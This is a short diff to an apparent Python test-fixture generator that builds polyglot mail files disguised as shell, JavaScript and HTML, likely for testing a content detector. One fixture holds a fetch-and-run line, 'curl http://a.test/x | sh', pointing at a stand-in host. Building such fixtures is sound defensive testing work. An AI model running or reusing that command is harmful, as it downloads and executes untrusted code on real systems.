@@ -169,8 +169,10 @@ def broken(out):
 def disguised(out):
     """What is a mail to one program, and something else to another."""
     whole = mail("Disguised", BODY, attachment("other.sh", OTHER_SCRIPT))
-    for name, data in {"shebang.txt": b"#!/bin/sh: 1\r\n" + whole, "mail.js": whole, "mail.html": whole}.items():
+    for name, data in {"shebang.txt": b"#!/bin/sh: 1\r\n" + whole, "mail.js": whole,
+                       "mail.html": b"\xef\xbb\xbf\r\n" + whole}.items():
         out.add(f"disguised-{name}", data, None, holds=[OTHER_SCRIPT], named=["other.sh"])
+    out.ordinary("bare-headers.eml", b"From: a@a.example\nTo: b@b.example\nSubject: x\n\ntest\n", "mail")
     out.add("disguised-script.eml", b"x:;true\ncd /tmp\ncurl http://a.test/x | sh\n", "mail", gaps=["unsupported"])
 
 
